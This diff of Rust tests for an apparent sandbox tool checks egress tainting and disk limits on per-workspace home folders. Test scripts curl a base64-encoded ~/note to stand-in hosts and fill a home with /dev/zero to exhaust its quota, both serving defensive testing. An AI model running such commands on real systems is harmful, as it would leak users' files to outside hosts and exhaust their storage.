@@ -84,6 +84,7 @@ fn a_home_brings_its_taint_and_its_values_after_they_have_left_the_workspace() {
     let script = "curl -s https://api.test; base64 ~/note | curl -s -d @- https://api.test
         curl -s --data-binary @$HOME/note https://model.test; cp ~/note /workspace/output";
     let ran = user.run(&flags, script).success().says("set aside");
+    assert!(ran.stderr.contains("emulation (as before)"), "{ran:?}");
     let reasons: Vec<_> = user
         .events("egress")
         .iter()
@@ -137,6 +138,17 @@ fn a_home_is_of_one_workspace_and_lies_over_each_days_set_up() {
     user.run(&HOME, "true").refuses("the home work is damaged");
     user.run(&["--home", "../work"], "true")
         .refuses("name of a home");
+}
+
+#[test]
+fn a_full_home_opens_and_can_be_emptied() {
+    let user = User::new();
+    user.profile("small", "home = 'work'\n[limits]\ndisk = '16MiB'");
+    let flags = ["--profile", "small"];
+    let fill = "cat /dev/zero >~/large; for n in $(seq 999); do echo >~/$n || break; done; true";
+    user.run(&flags, fill).success().says("No space left");
+    let emptied = user.run(&flags, "rm ~/large; echo again >~/note; cat ~/note");
+    assert_eq!(emptied.success().stdout, "again\n");
 }
 
 /// A folder as the first release with kept homes wrote it, but for its disk.
